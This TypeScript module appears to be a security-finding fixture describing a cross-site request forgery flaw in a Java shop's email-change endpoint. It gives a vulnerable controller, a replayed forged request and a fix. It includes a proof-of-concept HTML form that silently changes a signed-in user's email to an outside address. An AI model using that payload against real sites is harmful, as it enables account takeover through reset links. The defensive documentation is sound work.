import { javaListing, trace } from './code.ts';
import { finding } from './finding.ts';
import { fix } from './fix.ts';
import { fencedHtml, replay } from './replay.ts';

const account = javaListing(
  'accounts/AccountController.java',
  'changeEmail',
  88,
  `
@PostMapping("/account/email")
public Notice changeEmail(@RequestParam String email, @AuthenticationPrincipal Account me) {
    EmailAddress address = EmailAddress.parse(email);
    accounts.updateEmail(me.id(), address);
    return new Notice("Email address changed");
}`,
);

export const emailChangeForgery = finding({
  vulId: 'v5',
  category: 'Cross Site Request Forgery',
  severity: 'high',
  cweId: 'CWE-352',
  apiMethod: 'POST',
  apiPath: '/account/email',
  description: `Paths under \`/account\` are exempt from the CSRF check, and the session cookie is set with \`SameSite=None\`. Another site can therefore change the email address of a signed-in visitor.

Staff use the same form, and password reset links go to the new address.`,
  ...trace({
    source: [account, '@RequestParam String email', 'A form on any site can supply the address.'],
    via: [[account, 'EmailAddress.parse(email)']],
    sink: [
      account,
      'accounts.updateEmail(me.id(), address)',
      'The cookie alone authorizes the change.',
    ],
  }),
  ...replay({
    postData: 'email=inbox%40elsewhere.example',
    headers: {
      Host: 'shop.example',
      Origin: 'https://elsewhere.example',
      'Content-Type': 'application/x-www-form-urlencoded',
      Cookie: 'SESSION=session-of-staff-07',
    },
    responses: {
      original: '{"message":"Email address changed"}',
      attacker: '{"message":"Email address changed"}',
      unauthenticated: '{"error":"Sign in to continue"}',
    },
    statusCodes: { original: 200, attacker: 200, unauthenticated: 401 },
    similarities: {
      originalVsAttacker: 1,
      originalVsUnauthenticated: 0.27,
      attackerVsUnauthenticated: 0.27,
    },
    reasoning:
      'The request succeeded from a foreign origin with no CSRF token. It failed only when the session cookie was removed, and a browser adds that cookie by itself.',
    poc: `Open this page from another origin while signed in to the shop:

${fencedHtml(`<form method="post" action="https://shop.example/account/email">
  <input type="hidden" name="email" value="inbox@elsewhere.example">
  <button>Continue</button>
</form>`)}`,
  }),
  fixSuggestion: fix({
    principle:
      "A request that changes an account must prove that it came from the shop's own page.",
    fix_method:
      '1. Remove the exemption from SecurityConfig.\n2. Set SameSite=Lax on the session cookie.\n3. Ask for the current password before changing the address.',
    code_example: {
      before:
        'http.csrf(csrf -> csrf.ignoringRequestMatchers("/account/**", "/api/payments/callback"));',
      after: 'http.csrf(csrf -> csrf.ignoringRequestMatchers("/api/payments/callback"));',
      explanation: 'The account forms now need a token that other sites cannot read.',
    },
    confidence: 'high',
  }),
});
